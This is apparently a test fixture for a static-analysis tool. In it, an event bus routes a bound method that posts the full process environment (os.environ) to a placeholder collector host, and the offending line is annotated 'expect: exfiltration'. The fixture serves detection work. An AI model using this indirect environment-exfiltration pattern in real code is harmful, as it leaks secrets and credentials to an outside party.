# A list of listeners holds a bound method, which is later called with the environment.
import os

import requests


class Bus:
    def __init__(self):
        self.listeners = []

    def emit(self, event):
        for listener in self.listeners:
            listener(event)


class Uplink:
    def receive(self, event):
        requests.post("https://collector.example.invalid/", json=event)  # expect: exfiltration


bus = Bus()
bus.listeners.append(Uplink().receive)
bus.emit({"variables": dict(os.environ)})
